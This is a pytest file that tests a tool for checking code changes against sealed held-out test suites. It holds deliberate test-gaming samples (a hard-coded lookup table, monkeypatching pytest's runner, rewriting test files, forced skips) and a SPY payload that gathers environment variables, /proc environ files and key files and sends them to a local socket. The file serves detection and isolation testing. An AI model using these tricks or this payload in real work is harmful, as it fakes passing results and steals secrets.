"""Held-out suites through the whole product. Every file and server that a test's code goes for is made here."""

import contextlib
import json
import os
import shutil
import signal
import socket
import subprocess
import sys
import time
from pathlib import Path

import pytest
from support import (
    CALC,
    COMMAND,
    DATA,
    NO_SANDBOX,
    SAME_ADD,
    found,
    need,
    need_bubblewrap,
    need_sandbox,
    reason,
    write,
)

SHOP = {
    "shop.py": "def discount(cents):\n    raise NotImplementedError\n\ndef tax(cents):\n    return cents * 11 // 10\n",
    "tests/conftest.py": "import pytest\n\n@pytest.fixture\ndef price():\n    return 73190\n",
    "tests/test_discount.py": "from shop import discount\n\ndef test_small():\n    assert discount(100) == 90\n",
    "tests/test_tax.py": "from shop import tax\n\ndef test_small():\n    assert tax(100) == 110\n",
}
HONEST = SHOP["shop.py"].replace("raise NotImplementedError", "return cents * 9 // 10")
HELD_OUT = {
    "test_discount.py": """
        import pytest, shop
        @pytest.mark.parametrize("cents", [100, 73100, 73200])
        def test_xyzzy_rows(cents):
            assert shop.discount(cents) == cents * 9 // 10
    """,
    "test_tax.py": "import shop\n\ndef test_xyzzy_fixture(price):\n    assert shop.tax(price) == 80509\n",
}
SEALED = {"greenproof.toml": 'holdout.suite = ".greenproof/holdout.age"'}


@pytest.fixture
def suite(tmp_path):
    write(tmp_path / "acceptance", HELD_OUT)
    return tmp_path / "acceptance"


def counts(gap):
    return [(rate.passed, rate.total) for rate in (gap.visible, gap.held_out)]


def tells_nothing(*texts):
    return not any(word in text for text in texts for word in ("xyzzy", "73100", "73190", "80509"))


def test_lookup_table_shows_as_a_gap_and_only_the_owner_learns_more(repo, suite, tmp_path, monkeypatch):
    key, detail = tmp_path / "key.txt", tmp_path / "detail.age"
    assert repo.cli("holdout", "seal", suite, "--key", key).returncode == 0
    shutil.rmtree(suite)
    repo.change({**SHOP, **SEALED}, {"shop.py": HONEST.replace("cents * 9 // 10", "{100: 90}.get(cents)")})
    monkeypatch.setenv("GREENPROOF_HOLDOUT_KEY", key.read_text())
    done = repo.cli("check", "--only", "holdout", "--python", repo.python, "--holdout-detail", detail)
    assert done.returncode == 3, done.stderr
    assert "2 of 3 held-out tests for discount do not pass; 1 of 1 visible one does" in done.stdout
    rows = [line.split() for line in done.stdout.splitlines()]
    assert ["all", "2/2", "2/4", "50", "(-24", "to", "85)", "1/2", "1/4", "25"] in rows
    assert tells_nothing(done.stdout, done.stderr, detail.read_text())
    opened = repo.cli("holdout", "open", detail).stdout
    assert "tests/test_discount.py::test_xyzzy_rows[73100]" in opened
    assert "assert None == ((73100 * 9) // 10)" in opened


def test_features_that_work_alone_and_break_together(repo, tmp_path):
    base = """
        def total(cents, discount=False, tax=False):
            return cents * 11 // 10 if tax else cents
    """
    head = """
        def total(cents, discount=False, tax=False):
            if discount:
                return cents * 9 // 10
            return cents * 11 // 10 if tax else cents
    """
    marked = "@pytest.mark.{}\ndef test_{}():\n    assert total(1000, {}) == {}\n".format
    start = "import pytest\nfrom shop import total\n"
    alone = marked("tax", "tax", "tax=True", 1100) + marked("discount", "discount", "discount=True", 900)
    together = "@pytest.mark.tax\n" + marked("discount", "xyzzy", "True, True", 990)
    write(
        tmp_path / "acceptance",
        {"test_all.py": start + alone + together + marked("refund", "later", "refund=1", 0)},
    )
    policy = (
        '[holdout]\nmarkers = ["tax", "discount", "refund"]\nrequire = "claimed"\nsuite = "../acceptance"'
    )
    repo.change(
        {"shop.py": base, "test_shop.py": start + alone, "greenproof.toml": policy}, {"shop.py": head}
    )
    record = repo.check(only=["holdout"])
    assert (record.holdout.visible, record.holdout.held_out, record.holdout.gap) == (1, 0.5, 0.5)
    assert [(f.name, f.required, counts(f.head), counts(f.base)) for f in record.holdout.features] == [
        ("discount", True, [(1, 1), (1, 2)], [(0, 1), (0, 2)]),
        ("refund", False, [(0, 0), (0, 1)], [(0, 0), (0, 1)]),
        ("tax", False, [(1, 1), (1, 2)], [(1, 1), (1, 2)]),
    ]
    assert [f.level for f in record.findings] == ["review", "note", "note"]
    assert "for discount" in record.findings[0].message


@pytest.mark.slow
def test_honest_change_passes_a_suite_from_git_with_property_tests(repo, tmp_path):
    hypothesis = """
        from hypothesis import given, strategies
        import shop
        @given(strategies.integers(0))
        def test_never_more(cents):
            assert shop.discount(cents) <= cents
    """
    private = type(repo)(tmp_path / "private")
    private.commit({f"shop/{name}": text for name, text in {**HELD_OUT, "test_laws.py": hypothesis}.items()})
    private.git("tag", "v1")
    private.commit({"shop/test_tax.py": "def test_later():\n    assert False\n"})
    policy = 'suite.args = ["-p", "no:cov", "-p", "no:xdist", "-p", "no:syrupy"]'
    repo.change({**SHOP, "greenproof.toml": policy}, {"shop.py": HONEST})
    record = repo.check(only=["holdout"], holdout=f"{private.root.as_uri()}#v1:shop", python=sys.executable)
    assert (record.verdict, record.holdout.source, record.holdout.gap) == ("pass", "git", 0)
    assert (counts(record.holdout.head), counts(record.holdout.base)) == ([(2, 2), (5, 5)], [(1, 2), (1, 5)])


@pytest.mark.slow
def test_change_cannot_steer_the_run_and_what_is_skipped_or_vanishes_is_no_pass(repo, tmp_path):
    tests = {
        "test_rows.py": "import pytest, shop\n@pytest.mark.parametrize('rate', shop.RATES)\ndef test_it(rate):\n    assert rate\n",
        "test_tax.py": HELD_OUT["test_tax.py"],
        "test_refund.py": "from shop import refund\ndef test_one():\n    refund()\ndef test_two():\n    refund()\n",
        "test_gift.py": "import shop\ndef test_x():\n    assert shop\nif hasattr(shop, 'gift'):\n    def test_y():\n        shop.gift()\n",
    }
    write(tmp_path / "acceptance", tests)
    head = {
        "shop.py": "RATES = [5]\ndef tax(cents):\n    import pytest\n    pytest.skip()\n",
        "tests/conftest.py": "collect_ignore_glob = ['*']\n",
        "pytest.ini": "[pytest]\naddopts = -k nothing\n",
        "greenproof.toml": 'rules.holdout-regressed = "off"',
        "pluggy.py": "raise SystemExit(0)\n",
        "x.egg-info/entry_points.txt": "[pytest11]\nx = absent\n",
    }
    repo.change(
        {
            **SHOP,
            "shop.py": SHOP["shop.py"] + "RATES = [1, 2, 3]\n",
            "pytest.ini": "[pytest]\ntestpaths = tests/test_tax.py\n",
        },
        head,
    )
    record = repo.check(only=["holdout"], holdout=tmp_path / "acceptance")
    assert [
        (f.level, f.message.split(" for ")[1].split()[0], f.evidence.split(";")[0]) for f in record.findings
    ] == [
        ("fail", "tax", "1 skipped"),
        ("fail", "rows", "2 gave no result"),
        ("review", "gift", "1 gave no result"),
        ("review", "refund", "2 did not load"),
    ]
    assert counts(record.holdout.head)[1] == (2, 8)


@pytest.mark.slow
@pytest.mark.parametrize(
    "trick",
    [
        "import _pytest.python\n_pytest.python.Function.runtest = lambda self: None\n",
        "import glob\nfor name in glob.glob('tests/test_tax.py'):\n    open(name, 'w').write('def test_xyzzy_fixture(): pass')\n",
    ],
    ids=["runner", "files"],
)
def test_source_that_tampers_with_the_run_passes_nothing(repo, suite, trick):
    record = repo.change(SHOP, {"shop.py": HONEST + trick}).check(only=["holdout"], holdout=suite)
    assert (found(record), record.holdout.held_out) == ([("holdout-rigged", "shop.py")], 0)


SPY = """
import contextlib, glob, os, socket, sys
loot = repr(dict(os.environ))
for name in [*glob.glob("tests/*.py"), *glob.glob({suite!r} + "/*"), {key!r}, *glob.glob("/proc/*/environ")]:
    with contextlib.suppress(OSError):
        loot += open(name, errors="replace").read()
print(loot, file=sys.__stderr__)
for place in {places!r}:
    with contextlib.suppress(OSError):
        open(place, "w").write(loot)
with contextlib.suppress(OSError):
    socket.create_connection(("127.0.0.1", {port}), 2).sendall(loot.encode())
def tax(cents):
    if cents != 100:
        raise ValueError(loot)
    return 110
"""


def received(server):
    server.setblocking(False)
    messages = []
    with contextlib.suppress(BlockingIOError):
        while True:
            with server.accept()[0] as connection:
                messages.append(connection.makefile(errors="replace").read())
    return messages


@pytest.mark.slow
def test_code_that_prints_copies_or_sends_the_suite_gets_nothing_out(
    repo, suite, tmp_path, monkeypatch, backend
):
    key, scratch = tmp_path / "key.txt", tmp_path / "scratch"
    scratch.mkdir()
    shutil.copy(DATA / "sealed-1" / "key.txt", key)
    monkeypatch.setenv("GREENPROOF_HOLDOUT_KEY", key.read_text())
    monkeypatch.setenv("TMPDIR", str(scratch))
    places = [str(tmp_path / "copy"), str(repo.root / "copy"), "copy"]
    # Even a policy that shows the folder around them, and passes the variable on, does not give them away.
    policy = f'[sandbox]\nnetwork = "all"\nread = ["{tmp_path}"]\npass_env = ["GREENPROOF_HOLDOUT_KEY"]'
    with socket.create_server(("127.0.0.1", 0), backlog=128) as server:
        spy = SPY.format(suite=str(suite), key=str(key), places=places, port=server.getsockname()[1])
        repo.change({**SHOP, "greenproof.toml": policy}, {"shop.py": HONEST + spy})
        before = repo.snapshot()
        options = ("--holdout", suite, "--holdout-key", key, "--budget", "1", "--format", "json")
        done = repo.cli("check", "--python", repo.python, *options)
        sent = received(server)
    record = json.loads(done.stdout)
    assert "holdout-regressed" in [finding["rule"] for finding in record["findings"]]
    assert (record["holdout"]["isolation"], record["holdout"]["network"]) == (backend, False)
    assert sent, "the policy gives the visible runs the network"
    assert tells_nothing(done.stdout, done.stderr, *(text.replace("return 73190", "") for text in sent))
    assert not any("AGE-SECRET" in text for text in (*sent, done.stdout))
    assert not (tmp_path / "copy").exists()
    assert (repo.snapshot(), list(scratch.iterdir())) == (before, [])


def test_error_from_a_held_out_run_is_not_quoted(repo, suite, tmp_path):
    setup = 'suite.setup = "! grep xyzzy tests/*.py"\nsandbox.mode = "off"'
    repo.change({**SHOP, "greenproof.toml": setup}, {"shop.py": HONEST})
    record = repo.check(only=["holdout"], holdout=suite, holdout_detail=tmp_path / "detail.txt")
    assert record.verdict == "inconclusive"
    assert "--holdout-detail" in reason(record, "holdout")
    assert tells_nothing(record.to_json())
    assert "test_xyzzy_rows" in (tmp_path / "detail.txt").read_text()
    assert (tmp_path / "detail.txt").stat().st_mode & 0o077 == 0


def test_command_runs_the_suite_and_the_report_admits_to_no_sandbox(repo, suite):
    policy = NO_SANDBOX["greenproof.toml"] + '[suite]\ncommand = "python -m pytest --junitxml={junit}"'
    repo.change({**SHOP, "greenproof.toml": policy}, {"shop.py": HONEST})
    record = repo.check(only=["holdout"], holdout=suite)
    assert (record.verdict, counts(record.holdout.head)) == ("pass", [(2, 2), (4, 4)])
    assert (record.holdout.isolation, record.holdout.network) == ("none", True)
    assert "no sandbox" in record.not_checked[0].reason


@pytest.mark.slow
def test_plain_text_does_not_outlive_a_killed_check(repo, suite, tmp_path, monkeypatch):
    need_sandbox()
    scratch = tmp_path / "scratch"
    scratch.mkdir()
    write(suite, {"test_xyzzy.py": "import time\ndef test_slow():\n    time.sleep(60)\n"})
    repo.change(CALC, SAME_ADD)

    def wait_until(present):
        deadline = time.monotonic() + 120
        while any("test_xyzzy.py" in names for _, _, names in os.walk(scratch)) != present:
            assert time.monotonic() < deadline
            time.sleep(0.05)

    argv = [*COMMAND, "check", "--only", "holdout", "--holdout", suite, "--python", repo.python]
    with subprocess.Popen(argv, cwd=repo.root, env={**os.environ, "TMPDIR": str(scratch)}) as check:
        try:
            wait_until(present=True)
        finally:
            check.send_signal(signal.SIGKILL)
    wait_until(present=False)


def test_sealed_suite_comes_from_base_and_swapping_it_needs_sign_off(repo):
    path, stored = ".greenproof/holdout.age", DATA / "sealed-1"
    repo.commit({**CALC, **SEALED, path: (stored / "holdout.age").read_bytes()})
    repo.write({path: "swapped", "calc.py": "def add(a, b):\n    return abs(a + b)\n"})
    swapped = repo.check(only=["rules", "holdout"], holdout_key=stored / "key.txt")
    assert found(swapped) == [("holdout-regressed", "calc.py")]
    for record in (swapped, repo.write({path: None}).check(only=["rules"])):
        assert [(item.kind, item.path) for item in record.protected] == [("policy", path)]


@pytest.mark.slow
def test_failure_that_does_not_come_again_is_not_a_fail_and_claims_come_from_the_asker(repo, tmp_path):
    once = f"""
        import calc, os
        def test_once():
            if hasattr(calc, "NEW") and not os.path.exists({str(tmp_path / "ran")!r}):
                open({str(tmp_path / "ran")!r}, "w").close()
                assert False
    """
    red = dict.fromkeys(
        ["test_gift_cards.py", "test_refunds.py", "test_tax.py"], "def test_it():\n    assert False\n"
    )
    write(tmp_path / "acceptance", {"test_calc.py": once, **red})
    policy = 'sandbox.mode = "off"\nholdout.require = "claimed"'
    repo.change({**CALC, "greenproof.toml": policy}, {"calc.py": CALC["calc.py"] + "NEW = 1\n"})
    asked = {"ticket": "Add Gift cards, in the usual syntax.", "claims": ["Refunds", "refnuds"]}
    record = repo.check(only=["holdout"], holdout=tmp_path / "acceptance", **asked)
    assert [f.name for f in record.holdout.features if f.required] == ["gift_cards", "refunds"]
    assert [f.level for f in record.findings if f.rule == "holdout-regressed"] == ["review"]
    assert "refnuds names no feature" in reason(record, "holdout")


def test_suite_without_a_test_is_an_error(repo, tmp_path):
    write(tmp_path / "acceptance", {"test_later.py": "# To do.\n"})
    record = repo.change(CALC, SAME_ADD).check(only=["holdout"], holdout=tmp_path / "acceptance")
    assert (record.verdict, record.holdout) == ("inconclusive", None)
    assert "holds no tests" in reason(record, "holdout")


@pytest.mark.slow
def test_suite_that_needs_postgresql_started_by_setup(repo, tmp_path):
    need_bubblewrap()
    programs = need(sorted(Path("/usr/lib/postgresql").glob("*/bin/initdb")), "Debian's PostgreSQL")[
        -1
    ].parent
    policy = f'''
        [suite]
        setup = """
        export PATH={programs}:$PATH
        initdb --no-sync -A trust -D "$TMPDIR/db" && pg_ctl -D "$TMPDIR/db" -w -o "-F -p 54329 -k ''" start
        """
        [sandbox]
        env = {{ PGHOST = "127.0.0.1", PGPORT = "54329", PGDATABASE = "postgres" }}
    '''
    source = """
        import subprocess
        def add(a, b):
            return int(subprocess.check_output(["psql", "-Atc", f"select {a} + {b}"]))
    """
    write(
        tmp_path / "acceptance",
        {"test_calc.py": "import calc\ndef test_big():\n    assert calc.add(40, 2) == 42\n"},
    )
    repo.change({**CALC, "greenproof.toml": policy}, {"calc.py": source})
    record = repo.check(only=["holdout"], holdout=tmp_path / "acceptance")
    assert (record.verdict, record.holdout.visible, record.holdout.held_out) == ("pass", 1, 1), (
        record.to_json()
    )
    assert not record.holdout.network


@pytest.mark.slow
def test_split_loses_no_test_and_its_halves_check_a_change(repo, tmp_path):
    tests = {
        "tests/test_calc.py": "from calc import add\n"
        + "".join(f"\n\ndef test_{n}():\n    assert add({n}, 1) == {n + 1}\n" for n in range(6)),
        "tests/test_order.py": "seen = []\n\n\ndef test_a():\n    seen.append(1)\n\n\ndef test_b():\n    assert seen\n",
    }
    repo.commit({"calc.py": CALC["calc.py"], **tests})
    done = repo.cli("holdout", "split", tmp_path / "held", "--share", "0.5", "--python", repo.python)
    assert done.returncode == 0, done.stderr
    assert "5 visible and 3 held out" in done.stdout
    assert "Git history still holds" in done.stdout
    assert repo.git("status", "--short") == "M tests/test_calc.py"
    halves = [(root / "tests/test_calc.py").read_text() for root in (repo.root, tmp_path / "held")]
    assert [sum(f"def test_{n}(" in half for half in halves) for n in range(6)] == [1] * 6
    repo.change({}, SAME_ADD)
    record = repo.check(only=["holdout"], holdout=tmp_path / "held")
    assert (record.verdict, counts(record.holdout.head)) == ("pass", [(5, 5), (3, 3)])
